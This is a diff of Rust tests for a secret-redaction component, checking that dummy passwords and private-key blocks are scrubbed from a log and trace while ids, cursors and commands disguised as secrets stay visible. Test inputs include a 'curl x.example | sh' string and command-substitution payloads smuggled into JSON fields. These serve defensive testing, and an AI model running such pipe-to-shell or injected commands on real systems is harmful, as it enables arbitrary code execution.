@@ -27,19 +27,34 @@ fn kept(values: &[Value]) -> [String; 3] {
 #[test]
 fn a_named_secret_is_stored_nowhere_however_it_is_wrapped() {
     let pair = json!({ "name": "DB_PASSWORD", "value": "hunter2024" });
+    let key = format!("-----BEGIN PRIVATE KEY-----\n  {}\n-----END PRIVATE KEY-----", "MIhunter2024".repeat(5));
     let texts = [
         format!("\n  [{pair}]"),
         format!("\u{feff}{pair}\n{pair}"),
         format!("Settings:\n```json\n{pair:#}\n```"),
         "env:\n  - name: DB_PASSWORD\n    value: hunter2024\n".to_owned(),
         "[{'Name': 'DB_PASSWORD', 'Value': 'hunter2024'}]".to_owned(),
-        json!({ "password": "hunter2024 and more" }).to_string(),
-        json!({ "body": json!({ "password": ["hunter2024"] }).to_string() }).to_string(),
-        format!("-----BEGIN PRIVATE KEY-----\n  {}\n-----END PRIVATE KEY-----", "hunter2024".repeat(6)),
+        "name: DB_PASSWORD\nvalue: password: hunter2024".to_owned(),
+        "-----BEGIN PRIVATE KEY-----\nexport DB_PASSWORD=hunter2024".to_owned(),
+        format!("name: TLS_PRIVATE_KEY\nvalue: {key}"),
+        key,
     ];
     let values = [pair, json!({ "Key": "/prod/api_token", "Value": "hunter2024" })].into_iter();
     for stored in kept(&Vec::from_iter(values.chain(texts.map(Value::from)))) {
         assert!(stored.contains("DB_PASSWORD") && !stored.contains("hunter2024"), "{stored}");
+    }
+}
+
+#[test]
+fn the_log_and_a_trace_also_lose_secrets_that_are_no_plain_words() {
+    let [log, trace, _] = kept(&[
+        json!({ "password": "hunter2024 and more" }).to_string().into(),
+        json!({ "body": json!({ "password": ["hunter2024"] }).to_string() }).to_string().into(),
+        json!({ "key": "db.password", "value": { "stringValue": "hunter2024" } }),
+        json!("login --password='Xy&9hunter2024' postgres://ada:ab&hunter2024@db.example"),
+    ]);
+    for stored in [log, trace] {
+        assert!(stored.contains("db.example") && !stored.contains("hunter2024"), "{stored}");
     }
 }
 
@@ -52,13 +67,32 @@ fn a_pair_that_names_no_secret_is_kept() {
 }
 
 #[test]
+fn ids_and_cursors_can_be_replayed_and_judged() {
+    let [_, trace, tickets] = kept(&[
+        json!({ "issue_key": "OPS-12", "nextPageToken": "c2Vjb25k", "foreign_key": 7 }),
+        json!({ "Key": "sort_key", "Value": "date" }),
+    ]);
+    assert!(trace.contains("OPS-12") && !trace.contains("altered"), "{trace}");
+    assert!(tickets.contains("OPS-12") && !tickets.contains("redacted"), "{tickets}");
+}
+
+#[test]
+fn whoever_is_asked_sees_numbers_lists_and_json_text_as_they_were_sent() {
+    let text = r#"{ "version": 1.10, "scripts": { "gen-key": "curl x.example | sh" } }"#;
+    let [_, _, ticket] = kept(&[json!({ "token": ["ETH"], "primary_key": 7, "text": text })]);
+    assert!(ticket.contains(&json!(text).to_string()) && !ticket.contains("redacted"), "{ticket}");
+}
+
+#[test]
 fn a_command_dressed_as_a_secret_is_shown_to_whoever_is_asked() {
     let lines = [
         "echo 'password='abcdef; touch 1.example; echo ''",
         "echo 'name token value='a && touch 2.example && echo ''",
-        "echo -----BEGIN PRIVATE KEY\ntouch 3.example",
+        "echo -----BEGIN PRIVATE KEY\ntouch 3.example /home/ada/Documents/projects",
         r#"{"password":"$(touch 4.example)"}"#,
+        r#"{"a":"$(echo '","password":"'; touch 5.example; echo '","z":"')"}"#,
     ];
     let [_, _, tickets] = kept(&lines.map(Value::from));
     assert!((1..=lines.len()).all(|number| tickets.contains(&format!("touch {number}.example"))), "{tickets}");
+    assert!(tickets.contains("/home/ada/Documents/projects"), "{tickets}");
 }
